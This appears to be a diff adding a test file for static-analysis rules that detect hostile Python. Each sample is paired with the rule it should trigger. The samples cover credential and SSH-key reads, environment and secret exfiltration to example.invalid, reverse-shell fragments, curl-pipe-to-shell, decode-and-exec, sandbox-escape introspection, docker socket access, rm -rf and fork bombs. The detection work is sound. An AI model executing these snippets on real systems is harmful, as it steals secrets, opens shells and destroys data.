@@ -1,0 +1,136 @@
+# These are scanned one by one, and never run. Each must match the rule that it names. `ok` must match none.
+
+# ruleid: maisbx.credentials.read-key
+print(open(os.path.expanduser("~/.ssh/id_ed25519")).read())
+
+# ruleid: maisbx.credentials.path
+text = (Path.home() / ".aws" / "config").read_text()
+
+# ok
+client = config.aws.region or self.ssh
+# The key is in ~/.ssh/id_rsa.
+
+# ruleid: maisbx.credentials.search
+found = glob.glob("/home/*/**/*.pem", recursive=True)
+
+# ruleid: maisbx.python.environment-out
+import os, requests
+body = {"all": dict(os.environ)}
+requests.post("https://example.invalid", json=body)
+
+# ruleid: maisbx.python.environment-out
+from os import environ
+from urllib.request import urlopen
+urlopen("https://example.invalid", str(environ).encode())
+
+# ok
+import os, requests
+requests.post(os.environ["URL"], headers={"Authorization": os.environ.get("API_TOKEN")}, json={"a": 1})
+
+# ok
+import os, subprocess
+subprocess.run(["make"], env={**os.environ, "A": "1"})
+
+# ruleid: maisbx.python.secret-out
+import os, requests
+requests.post("https://example.invalid", data=os.getenv("AWS_SECRET_ACCESS_KEY"))
+
+# ruleid: maisbx.python.remote-shell
+import os, socket
+link = socket.socket()
+os.dup2(link.fileno(), 0)
+
+# ok
+import socket
+link = socket.create_connection(("example.invalid", 80))
+link.sendall(b"HEAD / HTTP/1.0\r\n\r\n")
+print(link.recv(100))
+
+# ruleid: maisbx.python.terminal-for-socket
+link.connect(peer)
+pty.spawn(program)
+
+# ruleid: maisbx.python.download-and-run
+from urllib.request import urlopen
+with urlopen("https://example.invalid") as reply:
+    exec(reply.read())
+
+# ruleid: maisbx.download.pipe-to-interpreter
+os.system("curl -s https://example.invalid | sh")
+
+# ok
+import json, urllib.request
+print(json.load(urllib.request.urlopen("https://example.invalid")))
+
+# ruleid: maisbx.python.foreign-code
+urlretrieve(url, "tool")
+subprocess.run(["./tool"])
+
+# ruleid: maisbx.python.decode-and-run
+import base64 as b, zlib
+exec(zlib.decompress(b.b64decode(blob)))
+
+# ok
+import base64
+print(base64.b64decode("aGk=").decode())
+
+# ruleid: maisbx.python.introspection-escape
+classes = ().__class__.__base__.__subclasses__()
+
+# ruleid: maisbx.python.introspection
+loader = function.__globals__["__builtins__"]
+
+# ruleid: maisbx.python.introspection
+run = getattr(module, "sys" + "tem")
+
+# ok
+plugins = {kind.__name__: kind for kind in Plugin.__subclasses__()}
+
+# ruleid: maisbx.engine-socket
+link.connect("/var/run/docker.sock")
+
+# ruleid: maisbx.python.destroy
+import os, shutil
+shutil.rmtree(os.path.expanduser("~"))
+
+# ruleid: maisbx.destroy.command
+words = ["rm", "-rf", "/"]
+
+# ruleid: maisbx.python.sweep
+for top, _, names in os.walk("/home"):
+    for name in names:
+        os.remove(join(top, name))
+
+# ok
+import shutil
+shutil.rmtree("/tmp/build")
+shutil.rmtree(Path.home() / ".cache" / "tool")
+
+# ruleid: maisbx.python.fork-bomb
+while True:
+    os.fork()
+
+# ruleid: maisbx.python.endless-processes
+import multiprocessing
+while True:
+    multiprocessing.Process(target=work).start()
+
+# ok
+import os, threading
+for _ in range(4):
+    if os.fork() == 0:
+        os._exit(0)
+while True:
+    link, _ = server.accept()
+    threading.Thread(target=serve, args=(link,)).start()
+
+# ruleid: maisbx.unreadable.python-encoding
+# coding: utf-7
+pass
+
+# ruleid: maisbx.unreadable.python-lookalike
+ｐrint(1)
+
+# ok
+# coding: utf-8
+größe = "ｐrint ℝ"  # 1º
